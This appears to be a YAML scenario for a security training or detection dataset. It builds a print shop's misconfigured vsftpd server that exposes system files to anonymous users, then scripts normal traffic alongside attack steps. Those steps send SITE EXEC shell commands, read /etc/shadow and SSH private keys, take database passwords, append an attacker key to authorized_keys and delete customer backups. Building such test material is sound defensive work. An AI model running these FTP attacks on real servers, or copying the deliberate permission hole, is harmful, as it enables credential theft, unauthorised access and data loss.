title: A print shop's FTP server that gives anonymous users its private folders
weakness: anonymous users may read, write and delete everywhere
cwe: 276
closed_by: Anonymous users are denied the folder that holds the server's own files.
split: train
needs: {perl: perl-base}
values:
  root: "/srv/@{pick('prepress', 'ftp', 'transfer')}"
  public: "@{pick('pub', 'templates', 'downloads')}"
  inbox: "@{pick('incoming', 'artwork', 'dropbox')}"
  # The server's own files, which were put under the FTP root for a nightly copy.
  system: "@{pick('system', 'private', 'rootfs')}"
  owner: "@{person()}"
  guides: "@{word()} @{word()} @{word()} @{word()}"
  private_key: "@{hex(32)}"
  password: "@{word()}-@{hex(6)}"
  # `ftp SECONDS TEXT COMMAND...` logs in and gives each command. A passive transfer begins after
  # SECONDS, as on a slow line, and uploads TEXT. PORT names a closed port, as behind a firewall.
  ftp: |-
    ftp() { perl -MSocket -e '
      ($delay, $text, @commands) = @ARGV;
      sub dial { socket(my $s, AF_INET, SOCK_STREAM, 0);
        connect($s, sockaddr_in(shift, inet_aton("@{files.address}"))) or die $!; $s }
      sub reply { while (<$control>) { return $_ if /^\d{3} / } die "no reply" }
      $control = dial(@{files.ftp.port}); reply;
      $own = join ",", unpack "C4", (sockaddr_in(getsockname $control))[1];
      for $command ("USER anonymous", @commands) {
        $command .= " $own," . (130 + int rand 90) . "," . int rand 256 if $command eq "PORT";
        syswrite $control, "$command\r\n";
        if ($port) {
          select undef, undef, undef, $delay;
          $data = dial($port);
          if (reply =~ /^150/) {
            $command =~ /^(STOR|APPE)/ ? syswrite $data, "$text\n" : do { 1 while <$data> };
            close $data; reply }
          $port = 0;
        } else { ($port) = reply =~ /^229.*\|(\d+)\|/ }
      }
      shutdown $control, 1; 1 while <$control>' "$@"; }; ftp
hosts:
  files:
    files:
      "@{root}/@{system}/home/@{owner}/.ssh/id_rsa": "PRIVATE KEY @{private_key}\n"
      "@{root}/@{system}/home/@{owner}/.ssh/authorized_keys": "ssh-rsa AAAAB3Nz@{hex(16)} @{owner}\n"
      "@{root}/@{system}/etc/shadow": "root:$6$@{hex(20)}:19000::::::\n"
      "@{root}/@{system}/etc/shadow-": "root:$6$@{hex(20)}:18700::::::\n"
      "@{root}/@{system}/root/.pgpass": "localhost:5432:orders:postgres:@{password}\n"
      "@{root}/@{system}/root/.my.cnf": "[client]\nuser=root\npassword=@{password}\n"
      "@{root}/@{system}/root/.bash_history": "psql orders\n"
      "@{root}/@{system}/root/.mysql_history": "show tables;\n"
      "@{root}/@{public}/signing-key.pub": "PUBLIC KEY for checking proofs @{hex(32)}\n"
      "@{root}/@{public}/SHA256SUMS": "@{hex(40)}  drop-shadow.icc\n"
      "@{root}/@{public}/printer-setup.cnf": "[client]\nuser=your-name\npaper=SRA3\n"
    setup: |
      cd @{root}
      mkdir -p @{inbox} @{public}/guides @{system}/backups
      for name in @{guides}; do echo "$name: 3 mm bleed, CMYK, 300 dpi" >@{public}/guides/$name.txt; done
      for n in $(seq 1000 2999); do echo "-- orders $n" >@{system}/backups/customers-$n.sql; done
      chown -R ftp @{inbox}
      chmod -R @{'a+rwX' if weak else 'go-rwx'} @{system}
      cd /
    services:
      ftp:
        server: vsftpd
        settings:
          root: "@{root}"
          config: |-
            write_enable=YES
            anon_upload_enable=YES
            anon_other_write_enable=YES
            anon_umask=022
            @[ if not weak ]deny_file=@{system}@[ endif ]
attack_count: 84
pace_ms: 36

ordinary:
  check_size:
    run: "@{ftp} 0 '' '@{pick('SIZE', 'MDTM')} /@{public}/guides/@{pick(guides.split())}.txt'"
  list_public:
    run: "@{ftp} 0 '' 'STAT /@{public}@{pick('', '/guides')}'"
  missing_guide:
    weight: 0.6
    run: "@{ftp} 0 '' EPSV 'RETR /@{public}/guides/@{word()}-a@{number(3, 6)}.txt'"
  download:
    look_alike: true
    weight: 2
    vary: {file: "@{pick('signing-key.pub', 'SHA256SUMS', 'printer-setup.cnf', 'guides/' ~ pick(guides.split()) ~ '.txt')}"}
    run: "@{ftp} 0.@{pick('00', '02', '05', '08', '14')} '' EPSV 'RETR /@{public}/@{file}'"
  behind_firewall:
    look_alike: true
    run: "@{ftp} 0 '' PORT 'RETR /@{public}/@{pick('signing-key.pub', 'SHA256SUMS', 'printer-setup.cnf')}'"
  upload_order:
    look_alike: true
    vary: {text: "@{number(50, 900)} x @{word()}, @{pick('drop shadow on logo', 'home address on back', 'key line 0.25 pt')}"}
    run: "@{ftp} 0.0@{number(0, 6)} '@{text}' EPSV '@{pick('STOR', 'APPE')} /@{inbox}/@{word()}-@{number(100, 999)}.txt'"
  withdraw_draft:
    look_alike: true
    weight: 0.6
    vary: {file: "/@{inbox}/draft-@{number(1000, 9999)}.txt"}
    run: "@{ftp} 0 'draft of our @{word()}' EPSV 'STOR @{file}' 'DELE @{file}'"

attacks:
  try_commands:
    summary: Asks the server to run a shell command, which it does not offer.
    tactic: reconnaissance
    technique: T1595.002
    vary: {command: "SITE EXEC @{pick('/bin/sh -c id', '/bin/bash -c whoami', 'cat /etc/passwd')}"}
    run: "@{ftp} 0 '' '@{command}'"
    sign: "@{command}"
  list_keys:
    summary: Lists the folder that holds the owner's SSH keys.
    tactic: discovery
    technique: T1083
    vary: {path: "@{system}/home/@{owner}/.ssh"}
    run: "@{ftp} 0 '' 'STAT @{pick('', '-a ', '-la ')}@{pick('', '/')}@{path}/'"
    sign: "@{path}"
    operation: &opened {relation: FILE_OPEN, shows: ["@{path}"]}
    consequence: {relation: NET_SEND, shows: [" id_rsa"]}
  open_hashes:
    summary: Asks for a copy of the password hashes. It is opened, but the data connection fails.
    tactic: credential_access
    technique: T1003.008
    vary: {path: "@{system}/etc/@{pick('shadow', 'shadow-')}"}
    run: &active "@{ftp} 0 '' PORT 'RETR @{pick('', '/')}@{path}'"
    sign: "@{path}"
    operation: *opened
  open_history:
    summary: Asks for root's command history. It is opened, but the data connection fails.
    tactic: credential_access
    technique: T1552.003
    vary: {path: "@{system}/root/@{pick('.bash_history', '.mysql_history')}"}
    run: *active
    sign: "@{path}"
    operation: *opened
  take_key:
    summary: Downloads the owner's private key.
    tactic: credential_access
    technique: T1552.004
    after: [list_keys]
    vary: {path: "@{system}/home/@{owner}/.ssh/id_rsa"}
    run: &passive "@{ftp} 0.@{pick('08', '11', '14', '17')} '' EPSV 'RETR @{pick('', '/')}@{path}'"
    sign: "@{path}"
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["@{private_key}"]}
  take_password:
    summary: Downloads root's database password from a backup.
    tactic: collection
    technique: T1005
    vary: {path: "@{system}/root/@{pick('.pgpass', '.my.cnf')}"}
    run: *passive
    sign: "@{path}"
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["@{password}"]}
  add_key:
    summary: Appends a key of its own to the owner's authorised keys.
    tactic: persistence
    technique: T1098.004
    after: [list_keys]
    vary: {path: "@{system}/home/@{owner}/.ssh/authorized_keys"}
    run: "@{ftp} 0.0@{number(0, 6)} 'ssh-rsa AAAAB3Nz@{hex(16)}' EPSV 'APPE @{pick('', '/')}@{path}'"
    sign: "@{path}"
    operation: *opened
    consequence: {relation: FILE_WRITE, shows: ["@{path}"]}
  delete_backup:
    summary: Deletes a backup of the customer database.
    tactic: impact
    technique: T1490
    after: [take_password]
    vary: {path: "@{system}/backups/customers-@{number(1000, 2999)}.sql"}
    run: "@{ftp} 0 '' 'DELE /@{path}'"
    sign: "@{path}"
    operation: &deleted {relation: FILE_DELETE, shows: ["@{path}"]}
    consequence: *deleted
